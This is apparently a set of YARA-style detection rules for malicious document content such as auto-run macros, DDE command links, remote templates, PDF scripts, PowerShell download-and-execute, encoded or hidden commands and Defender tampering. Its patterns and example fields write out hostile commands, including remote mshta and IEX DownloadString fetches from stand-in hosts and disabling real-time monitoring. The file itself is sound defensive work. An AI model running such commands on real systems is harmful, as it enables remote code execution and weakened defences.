// Active content in documents, and what macros, scripts and commands would do. docs/mail.md explains the facts.

rule document_has_macros
{
    meta:
        title = "A document has macros"
        severity = "low"
        tactic = "execution"
        attack = "T1059.005"
        target = "facts"
        example = "macro Module1.bas\tlanguage=vba"
        near_miss = "words Enable macros\tat=document-0"
    strings:
        $fact = "\nmacro "
    condition:
        any of them
}

rule macro_runs_on_opening
{
    meta:
        title = "A macro runs when the document is opened or closed"
        severity = "low"
        tactic = "initial-access"
        attack = "T1204.002"
        target = "facts"
        example = "macro a\tlanguage=vba\ncode Sub Auto_Open()\tlanguage=vba"
        near_miss = "macro a\tlanguage=vba\ncode Sub Open_Report()\tlanguage=vba"
    strings:
        $sub = /\ncode [^\t]*(Sub|Function) (Auto_?(Open|Close|Exec|New)|(Document|Workbook)_(Open|Close|BeforeClose|Activate|New)|\w+_(Layout|Painted))\b/ nocase
        $event = /\nautomatic (Auto_|_xlnm|vnd\.sun|macro:)/ nocase
        $macro = "\nmacro " private
    condition:
        ($sub or $event) and $macro
}

rule macro_starts_a_program
{
    meta:
        title = "A macro starts another program"
        severity = "medium"
        tactic = "execution"
        attack = "T1059.005"
        target = "facts"
        example = "macro a\tlanguage=vba\ncode Shell \"notepad\"\tlanguage=vba"
        near_miss = "macro a\tlanguage=vba\ncode Sheets(\"Shells\").Select\tlanguage=vba"
    strings:
        $starts = /\ncode [^\t']*(\bShell\b ?[("\w]|WScript\.Shell|Shell\.Application|ShellExecute|Win32_Process|\bEXEC ?\(|MacScript)/ nocase
        $macro = "\nmacro " private
    condition:
        all of them
}

rule macro_starts_a_program_on_opening
{
    meta:
        title = "A macro runs unasked, and starts another program"
        severity = "high"
        tactic = "execution"
        attack = "T1059.005 T1204.002"
        target = "facts"
        example = "macro a\tlanguage=vba\ncode Sub AutoOpen()\tlanguage=vba\ncode Shell \"cmd\"\tlanguage=vba"
        near_miss = "macro a\tlanguage=vba\ncode Sub Help()\tlanguage=vba\ncode Shell \"notepad\"\tlanguage=vba"
    strings:
        $starts = /\ncode [^\t']*(\bShell\b ?[("\w]|WScript\.Shell|Shell\.Application|ShellExecute|Win32_Process|\bEXEC ?\(|MacScript)/ nocase
        $sub = /\ncode [^\t]*(Sub|Function) (Auto_?(Open|Close|Exec|New)|(Document|Workbook)_(Open|Close|BeforeClose|Activate|New)|\w+_(Layout|Painted))\b/ nocase
        $event = /\nautomatic (Auto_|_xlnm|vnd\.sun|macro:)/ nocase
        $macro = "\nmacro " private
    condition:
        $starts and ($sub or $event) and $macro
}

rule code_runs_native_code_in_memory
{
    meta:
        title = "Code calls Windows to run bytes from memory"
        severity = "high"
        tactic = "stealth"
        attack = "T1055 T1106"
        target = "facts"
        example = "code Declare Function VirtualAlloc Lib \"kernel32\"\tlanguage=vba\ncode Declare Function CreateThread Lib \"kernel32\"\tlanguage=vba"
        near_miss = "code Declare Sub Sleep Lib \"kernel32\"\tlanguage=vba"
    strings:
        $room = /\ncode [^\t]*(VirtualAlloc|VirtualProtect|NtAllocateVirtualMemory|HeapCreate)/ nocase
        $start = /\ncode [^\t]*(Create(Remote)?Thread|CallWindowProc|EnumSystem\w+|QueueUserAPC|WriteProcessMemory|GetDelegateForFunctionPointer)/ nocase
    condition:
        all of them
}

rule workbook_has_excel4_macros
{
    meta:
        title = "A workbook has Excel 4 macros"
        severity = "medium"
        tactic = "execution"
        attack = "T1059 T1204.002"
        target = "facts"
        example = "macro xl/macrosheets/sheet1.xml\tlanguage=xlm"
        near_miss = "macro Module1.bas\tlanguage=vba"
    strings:
        $fact = /\nmacro [^\n]*\tlanguage=xlm/
    condition:
        any of them
}

rule workbook_hides_its_macros
{
    meta:
        title = "A workbook with Excel 4 macros has a hidden sheet"
        severity = "medium"
        tactic = "stealth"
        attack = "T1564"
        target = "facts"
        example = "macro a\tlanguage=xlm\nsheet Macro1\tstate=veryHidden"
        near_miss = "macro a\tlanguage=vba\nsheet Lists\tstate=hidden"
    strings:
        $sheet = "\nsheet "
        $macro = /\nmacro [^\n]*\tlanguage=xlm/ private
    condition:
        all of them
}

rule document_asks_to_enable_content
{
    meta:
        title = "A document with active content tells the reader to switch it on"
        severity = "medium"
        tactic = "initial-access"
        attack = "T1204.002"
        target = "facts"
        example = "words Click Enable Content to view this document\tat=document-0\nmacro a\tlanguage=vba"
        near_miss = "words Never click Enable Content in a mail\tat=document-0"
    strings:
        $asks = /\nwords [^\t]*(enable (content|editing|macros)|inhalt aktivieren|activer le contenu|habilitar contenido)/ nocase
        $active = /\n(macro|dde|remote) / private
    condition:
        all of them
}

rule document_runs_a_command_by_dde
{
    meta:
        title = "A DDE link starts a command"
        severity = "high"
        tactic = "execution"
        attack = "T1559.002"
        target = "facts"
        example = "dde DDEAUTO c:\\windows\\system32\\cmd.exe \"/k calc\"\tat=document-0"
        near_miss = "dde DDE Excel figures.xls R1C1\tat=document-0"
    strings:
        $fact = /\ndde [^\t]*\b((powershell|pwsh|cmd|mshta|wscript|cscript|rundll32|regsvr32|certutil|bitsadmin|msiexec|conhost|forfiles|wmic|curl|ssh|schtasks)|msexcel|calc)\b/ nocase
    condition:
        any of them
}

rule document_has_a_dde_link
{
    meta:
        title = "A document has a DDE link"
        severity = "low"
        tactic = "execution"
        attack = "T1559.002"
        target = "facts"
        example = "dde DDE Excel figures.xls R1C1\tat=document-0"
        near_miss = "words DDE is switched off\tat=document-0"
    strings:
        $fact = "\ndde "
    condition:
        any of them
}

rule document_loads_a_remote_template
{
    meta:
        title = "A document loads its template from elsewhere"
        severity = "high"
        tactic = "stealth"
        attack = "T1221"
        target = "facts"
        example = "link https://a.example/t.dotm\thow=template\ttrusted=no\tours=no\thost=a.example"
        near_miss = "link file://fs.firm.local/t.dotx\thow=template\ttrusted=no\tours=no\thost=fs.firm.local"
    strings:
        $fact = /\nlink [^\n]*\thow=template\ttrusted=no[^\n]*\tours=no[^\n]*\thost=[^\n]*[.:][^\n]*\n/
        // Nobody outside can answer for these names and addresses. They are those of the author's own file server.
        $private = /\nlink (file|smb):[^\n]*\thow=template\ttrusted=no[^\n]*\tours=no[^\n]*\thost=((10|192\.168|172\.(1[6-9]|2\d|3[01]))\.[\d.]+|[\w.-]+\.(local|lan|internal|corp|home\.arpa))\n/ private
    condition:
        #fact > #private
}

rule document_loads_a_remote_object
{
    meta:
        title = "A document loads an object or a frame from elsewhere"
        severity = "medium"
        tactic = "execution"
        attack = "T1221 T1203"
        target = "facts"
        example = "remote https://a.example/a.html!\trole=object\nlink https://a.example/a.html!\thow=object\ttrusted=no\tours=no\thost=a.example"
        near_miss = "remote https://corp.example/a\trole=object\nlink https://corp.example/a\thow=object\ttrusted=yes\tours=yes\thost=corp.example"
    strings:
        $link = /\nlink [^\n]*\thow=(object|frame)\ttrusted=no[^\n]*\tours=no[^\n]*\thost=[^\n]*[.:]/
        $remote = "\nremote " private
    condition:
        all of them
}

rule document_has_an_equation_object
{
    meta:
        title = "A document has an object for the old Equation Editor, which is often exploited"
        severity = "low"
        tactic = "execution"
        attack = "T1203"
        target = "facts"
        example = "object Equation.3\tat=document-0"
        near_miss = "object Excel.Sheet.12\tat=document-0"
    strings:
        $fact = /\nobject (Microsoft )?Equation[. ][23]/ nocase
    condition:
        any of them
}

rule rtf_loads_an_object_unasked
{
    meta:
        title = "An RTF document loads an object as soon as it is opened"
        severity = "high"
        tactic = "execution"
        attack = "T1203 T1204.002"
        target = "facts"
        example = "automatic object\twhen=opening\nobject Equation.3\tat=document-0"
        near_miss = "object Word.Document.8\tat=document-0"
    strings:
        $update = "\nautomatic object\t"
        $object = "\nobject "
    condition:
        all of them
}

rule document_launches_a_program
{
    meta:
        title = "A document has an action that starts a program"
        severity = "high"
        tactic = "execution"
        attack = "T1204.002"
        target = "facts"
        example = "action Launch cmd.exe /c calc\tat=document-0"
        near_miss = "action Launch chapter2.pdf\tat=document-0"
    strings:
        $fact = /\naction Launch [^\t]*(\b(powershell|pwsh|cmd|mshta|wscript|cscript|rundll32|regsvr32|certutil|bitsadmin|msiexec|conhost|forfiles|wmic|curl|ssh|schtasks)\b|\.(exe|scr|pif|cpl|msi|msc|hta|vbs|vbe|js|jse|wsf|wsh|lnk|url|scf|bat|cmd|ps1|chm|xll|reg|jar|iqy|slk|library-ms|search-ms|searchconnector-ms|settingcontent-ms|appref-ms)\b)/ nocase
    condition:
        any of them
}

rule pdf_has_a_script
{
    meta:
        title = "A PDF has a script"
        severity = "low"
        tactic = "execution"
        attack = "T1059.007"
        target = "facts"
        example = "document PDF document\tmail=no\ncode AFDate_FormatEx(1)\tlanguage=javascript"
        near_miss = "document PDF document\tmail=no\nwords JavaScript\tat=document-0"
    strings:
        $script = /\ncode [^\n]*\tlanguage=javascript/
        $pdf = "\ndocument PDF" private
    condition:
        all of them
}

rule pdf_acts_on_opening
{
    meta:
        title = "A PDF runs a script or opens an address as soon as it is opened"
        severity = "medium"
        tactic = "execution"
        attack = "T1204.002 T1059.007"
        target = "facts"
        example = "document PDF document\tmail=no\nautomatic JavaScript\twhen=opening"
        near_miss = "document PDF document\tmail=no\nautomatic JavaScript\twhen=opening\troutine=yes"
    strings:
        $acts = /\nautomatic (JavaScript|URI|Launch|SubmitForm|GoTo[RE]|ImportData)\t[^\n]*when=(opening|showing)(\troutine=no)?\n/
        $pdf = "\ndocument PDF" private
    condition:
        all of them
}

rule pdf_script_opens_a_file
{
    meta:
        title = "A PDF's script opens a file that it carries, or uses a call that has been exploited"
        severity = "high"
        tactic = "execution"
        attack = "T1203 T1027.009"
        target = "facts"
        example = "document PDF document\tmail=no\ncode this.exportDataObject({cName:'a',nLaunch:2})\tlanguage=javascript"
        near_miss = "document PDF document\tmail=no\ncode this.print()\tlanguage=javascript"
    strings:
        $call = /\ncode [^\t]*(exportDataObject|Collab\.(getIcon|collectEmailInfo)|media\.newPlayer|(%u[0-9a-f]{4}){4})/ nocase
        $pdf = "\ndocument PDF" private
    condition:
        all of them
}

rule pdf_is_only_a_button
{
    meta:
        title = "An attached PDF of one page asks for a click to see the real document"
        severity = "low"
        tactic = "initial-access"
        attack = "T1566.001 T1566.002"
        target = "facts"
        example = "document PDF document\tattached=yes\npages 1\tat=document-0\nlink_text View document\ttrusted=no"
        near_miss = "document PDF document\tattached=yes\npages 12\tat=document-0\nlink_text View document\ttrusted=no"
    strings:
        $button = /\nlink_text [^\t]*(view|open|access|review|download)[^\t]{0,20}(document|file|message|invoice)[^\n]*trusted=no/ nocase
        $short = "\npages 1\t" private
        $attached = /\ndocument [^\n]*\tattached=yes/ private
    condition:
        all of them
}

// A batch file by itself is run, and is judged by what it then fetches.
rule code_downloads
{
    meta:
        title = "Code fetches something from a site that is not trusted"
        severity = "medium"
        tactic = "command-and-control"
        attack = "T1105"
        target = "facts"
        example = "code iwr https://a.example/a\tlanguage=powershell\nlink https://a.example/a\thow=code\ttrusted=no"
        near_miss = "code iwr https://corp.example/a\tlanguage=powershell\nlink https://corp.example/a\thow=code\ttrusted=yes"
    strings:
        $fetches = /\ncode [^\t]*(Download(String|File|Data)|URLDownloadToFile|XMLHTTP|WinHttpRequest|Invoke-(WebRequest|RestMethod)|\b(iwr|irm|curl|wget)(\.exe)? |Start-BitsTransfer|bitsadmin[^\t]{0,40}transfer|certutil[^\t]{0,40}urlcache)[^\n]*\tlanguage=(vba|xlm|basic|powershell|wsh|vbscript|batch|command|formula)/ nocase
        $address = /\nlink [^\n]*\thow=code\ttrusted=no/
        $batch = /\ndocument batch file[^\n]*\tattached=no/ private
    condition:
        $fetches and $address and not $batch
}

rule code_runs_what_it_fetches
{
    meta:
        title = "Code runs the text that it fetches or decodes"
        severity = "high"
        tactic = "execution"
        attack = "T1059.001"
        target = "facts"
        example = "code IEX (New-Object Net.WebClient).DownloadString($u)\tlanguage=powershell"
        near_miss = "code (New-Object Net.WebClient).DownloadString($u) > a.txt\tlanguage=powershell"
    strings:
        $runs = /\ncode [^\t]*(\biex\b|Invoke-Expression|\bExecute(Global)?[ (]|\beval ?\(|Assembly\]::Load ?\()[^\n]*\tlanguage=(vba|xlm|basic|powershell|wsh|vbscript|batch|command|formula)/ nocase
        $gets = /\ncode [^\t]*((Download(String|File|Data)|URLDownloadToFile|XMLHTTP|WinHttpRequest|Invoke-(WebRequest|RestMethod)|\b(iwr|irm|curl|wget)(\.exe)? |Start-BitsTransfer|bitsadmin[^\t]{0,40}transfer|certutil[^\t]{0,40}urlcache)|FromBase64String)/ nocase private
    condition:
        all of them
}

rule code_has_an_encoded_command
{
    meta:
        title = "PowerShell is given an encoded command"
        severity = "medium"
        tactic = "stealth"
        attack = "T1027.010 T1059.001"
        target = "facts"
        example = "code powershell -nop -enc SQBFAFgAIAAoAE4AZQB3AC0ATwBi\tlanguage=command"
        near_miss = "code powershell -ExecutionPolicy RemoteSigned -File a.ps1\tlanguage=command"
    strings:
        $fact = /\ncode [^\t]*(powershell|pwsh)[^\t]{0,150} [-\/]e(c|n[a-z]*)? ["']?[A-Za-z0-9+\/]{20}/ nocase
    condition:
        any of them
}

rule code_hides_its_window
{
    meta:
        title = "PowerShell is started with no window"
        severity = "medium"
        tactic = "stealth"
        attack = "T1564.003"
        target = "facts"
        example = "code powershell -w hidden -c a\tlanguage=command"
        near_miss = "code powershell -WindowStyle Maximized\tlanguage=command"
    strings:
        $fact = /\ncode [^\t]*(powershell|pwsh)[^\t]{0,150} [-\/]w[a-z]* (h[a-z]*|1)\b/ nocase
    condition:
        any of them
}

rule code_hides_an_address
{
    meta:
        title = "Code keeps an address encoded or in pieces"
        severity = "medium"
        tactic = "stealth"
        attack = "T1027.010 T1140"
        target = "facts"
        example = "code iwr https://a.example/a\tlanguage=powershell\tlayer=1\nconcealed https://a.example/a\tat=document-0"
        near_miss = "code iwr https://a.example/a\tlanguage=powershell\tlayer=0"
    strings:
        $fact = "\nconcealed "
    condition:
        any of them
}

rule script_is_encoded
{
    meta:
        title = "A script is encoded with Microsoft's Script Encoder"
        severity = "medium"
        tactic = "stealth"
        attack = "T1027.013"
        target = "facts"
        example = "code #@~^DgAAAA==abc\tlanguage=wsh"
        near_miss = "code ' #@~ is no mark\tlanguage=wsh"
    strings:
        $fact = /\ncode [^\t]*#@~\^[\w+\/]{6}==/
    condition:
        any of them
}

rule script_starts_a_shell
{
    meta:
        title = "A Windows script starts a shell or another script host"
        severity = "medium"
        tactic = "execution"
        attack = "T1059.005 T1059.003"
        target = "facts"
        example = "code CreateObject(\"WScript.Shell\").Run \"cmd /c a\"\tlanguage=wsh"
        near_miss = "code CreateObject(\"WScript.Shell\").Popup \"Done\"\tlanguage=wsh"
    strings:
        $fact = /\ncode [^\t]*\.(Run|Exec|ShellExecute|Create)\b[^\t]{0,60}((powershell|pwsh|cmd|mshta|wscript|cscript|rundll32|regsvr32|certutil|bitsadmin|msiexec|conhost|forfiles|wmic|curl|ssh|schtasks)\b|%comspec%)[^\n]*\tlanguage=(wsh|vbscript|javascript)/ nocase
    condition:
        any of them
}

rule code_runs_a_remote_script_by_proxy
{
    meta:
        title = "A Windows program is made to run a script from elsewhere"
        severity = "high"
        tactic = "stealth"
        attack = "T1218.005 T1218.010"
        target = "facts"
        example = "code mshta https://a.example/a.hta\tlanguage=command"
        near_miss = "code mshta help.hta\tlanguage=command"
    strings:
        $fact = /\ncode [^\t]*(mshta(\.exe)?["' ]+(https?|vbscript|javascript):|regsvr32[^\t]{0,60}\/i:["']?http|rundll32[^\t]{0,30}(javascript:|\\\\\w+\.)|msiexec[^\t]{0,40}https?:)/ nocase
    condition:
        any of them
}

rule code_weakens_defences
{
    meta:
        title = "Code switches off Defender or the scanning of scripts"
        severity = "high"
        tactic = "defense-impairment"
        attack = "T1685"
        target = "facts"
        example = "code Set-MpPreference -DisableRealtimeMonitoring $true\tlanguage=powershell"
        near_miss = "code Get-MpPreference\tlanguage=powershell"
    strings:
        $fact = /\ncode [^\t]*((Set|Add)-MpPreference[^\t]{0,80}-(Disable|Exclusion)|amsiInitFailed|AmsiScanBuffer)/ nocase
    condition:
        any of them
}

rule lock_file_installs_another_package
{
    meta:
        title = "An entry of a lock file installs another package than it names"
        severity = "high"
        tactic = "initial-access"
        attack = "T1195.001"
        target = "facts"
        example = "swapped field-other@1.0.0\tlisted=field-pad@1.0.0"
        near_miss = "member field-pad@1.0.0\ttype=package URL"
    strings:
        $fact = "\nswapped "
    condition:
        any of them
}

rule stomped_macro
{
    meta:
        title = "Has macros whose compiled form differs from their source"
        severity = "medium"
        tactic = "stealth"
        attack = "T1564.007"
        target = "facts"
        example = "stomped its compiled macros differ from their source"
        near_miss = "macro Module1\tlanguage=vba"
    strings:
        $seen = /\nstomped /
    condition:
        $seen
}
